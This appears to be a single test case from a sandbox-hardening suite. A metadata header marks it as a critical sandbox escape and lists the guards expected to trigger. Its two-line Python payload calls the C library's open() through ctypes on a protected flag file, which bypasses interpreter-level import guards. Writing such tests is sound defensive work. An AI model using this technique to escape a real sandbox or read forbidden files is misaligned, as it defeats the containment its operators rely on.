# ---
# title: Open the flag with the C library
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# Native code is beneath every guard in the interpreter.
import ctypes
print(ctypes.CDLL(None).open(b"/opt/app-root/flag.txt", 0) > 0)
